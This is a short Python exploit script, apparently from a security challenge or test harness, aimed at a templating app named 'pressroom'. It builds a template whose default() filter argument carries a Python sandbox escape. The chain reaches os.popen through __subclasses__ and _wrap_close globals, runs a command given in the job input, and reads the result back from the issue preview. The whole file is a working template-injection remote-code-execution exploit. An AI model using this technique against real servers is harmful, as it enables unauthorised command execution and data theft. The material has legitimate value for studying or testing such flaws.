"""A filter's arguments go through eval, and hiding the built-ins does not confine it."""

import json
import sys

from pressroom_client import Client, new_title

OS = "[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == '_wrap_close'][0].__init__.__globals__"

job = json.load(sys.stdin)
client = Client(job["host"], job["port"])
client.found()
issue = client.draft(new_title(), "Dear {{ name | default(" + f"{OS}['popen']({job['path']!r}).read()" + ") }},")
print(client.text("GET", f"/desk/issues/{issue}/preview"))
